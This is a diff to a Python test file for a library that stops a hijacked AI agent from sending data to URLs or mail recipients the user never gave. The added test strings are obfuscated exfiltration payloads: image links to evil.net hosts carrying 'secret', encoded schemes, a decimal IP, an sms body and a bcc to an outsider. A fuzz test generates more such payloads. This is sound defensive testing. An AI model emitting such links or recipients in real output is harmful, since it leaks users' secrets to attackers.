@@ -1,13 +1,28 @@
 """Plans: what a reservation lets through, and all that still asks."""
 
 import json
+from contextlib import suppress
+from urllib.parse import unquote
 
 import pytest
+from ada_url import join_url
+from bs4 import BeautifulSoup
+from hypothesis import given, settings
+from hypothesis import strategies as st
+from markdown_it import MarkdownIt
 
 from safefetch import Conversation
+from safefetch.agent.free_text import holds_foreign_url
+from safefetch.agent.known import KnownValues
 from safefetch.agent.plans import MAX_RESERVATIONS
 
 ANN, EVE = "ann@example.com", "eve@example.net"
+GIVEN = "https://example.com/"
+FRAMES = ["{}", "![]({})", "![](<{}>)", "<{}>", '<img src="{}">', "<img src={}>", "![x]\n\n[x]: {}"]
+PIECES = [
+    *[GIVEN, GIVEN, GIVEN[:-1], "http", "evil", "net", "www", "2130706433", "&#9;", "&#47;", "%2e"],
+    *" \t\n\u00a0/\\:.。，@*-_!?#=()<>[]'\"",
+]
 
 
 @pytest.fixture
@@ -82,7 +97,8 @@ def test_the_narrowest_reservation_is_used_first(assistant):
         "[The article](https://news.example/a), (https://NEWS.example/a) and <https://news.example/a>",
         "[https://news.example/a](https://news.example/a)",
         '<a href="https://news.example/a">The article</a>',
-        "见https://news.example/a，谢谢",
+        "见https://news.example/a。",
+        '"The article" https://news.example/a<br>',
         "Data: 12:30 and/or 1/2 // a remark",
     ],
 )
@@ -118,6 +134,22 @@ def test_text_with_only_the_users_urls_runs(assistant, body):
         "https%3A%2F%2Fevil",
         "evil\\.com",
         "evil．com",
+        "![](https://news.example/a，secret)",
+        "https://news.example/a\u00a0secret",
+        "![](<https://news.example/a secret>)",
+        "![](https://news.example/a>secret)",
+        "![](https://news.example/a?!)",
+        "[x]: https://news.example/a!",
+        '<img src=" https://news.example/a secret">',
+        "<img src=https://news.example/a<br>",
+        '<img src="h\tttp:\t/\t/evil.\tnet/secret">',
+        "![](h&#9;ttp:&#9;/&#9;/evil)",
+        "![](///evil。net/secret)",
+        "![](http:*secret@x.evil.net)",
+        "![](//-@secret.evil.net)",
+        "https://news.example/secret/../a",
+        '<img src="&#47;\\2130706433/secret">',
+        "sms:+1555?body=secret",
         "evil\u200b.\u200bcom",
     ],
 )
@@ -129,6 +161,45 @@ def test_text_with_any_other_url_asks(assistant, body):
 @pytest.mark.parametrize("query", [["https://evil.example"], {"a": {"https://evil.example": 1}}])
 def test_a_url_is_found_at_any_depth(assistant, query):
     assert hijacked(assistant({"tool": "search"})).call("search", {"query": query}).approval
+
+
+@given(st.lists(st.sampled_from(PIECES), max_size=6), st.sampled_from(FRAMES))
+@settings(max_examples=5 * settings().max_examples)
+def test_no_renderer_finds_another_url_in_text_that_passes(pieces, frame):
+    text, known = frame.format("".join(pieces)), KnownValues([f"Read {GIVEN}"], (), ())
+    if not holds_foreign_url(text, known):
+        page = BeautifulSoup(MarkdownIt("gfm-like").render(text), "html.parser")
+        for tag in page.find_all(["a", "img"]):
+            url = resolved(tag.get("src") or tag.get("href") or "")
+            if url.startswith(("https://", "http://")) and not url.startswith("https://client.test/"):
+                assert unquote(url).rstrip(".:!?*_)]'\"。，") == GIVEN
+
+
+def resolved(url):
+    with suppress(ValueError):
+        return join_url("https://client.test/", url)
+    return ""
+
+
+@pytest.mark.parametrize(
+    ("arguments", "covered"),
+    [
+        ({"message": {"to": ANN, "headers": {"any": "thing"}}}, True),
+        ({"message": {"to": ANN, "Mail": EVE}}, False),
+        ({"message": {"to": ANN}, "options": [{"bcc": EVE}]}, False),
+        ({"message": {}}, False),
+    ],
+)
+def test_a_plan_covers_no_undeclared_key_and_no_unknown_default(assistant, arguments, covered):
+    message = {"properties": {"to": {"$ref": "#/$defs/to"}, "headers": {"type": "object"}}}
+    declared = {"message": message, "options": {"items": {"properties": {"priority": {}}}}}
+    chat = assistant()
+    schema = {"properties": declared, "$defs": {"to": {"default": "all@example.com"}}}
+    chat.add_tool("post", "", schema, lambda **_: "", destinations=["message.to"])
+    chat.call("plan", {"calls": [{"tool": "post", "arguments": {"message": None}}]})
+    assert hijacked(chat).call("post", arguments).ok == covered
+    late = chat.call("plan", {"calls": [{"tool": "post", "arguments": {"message": {"to": EVE}}}]})
+    assert "as you wrote it" not in late.approval.preview
 
 
 def test_a_link_that_a_page_showed_is_not_one_that_the_user_gave(assistant, site):
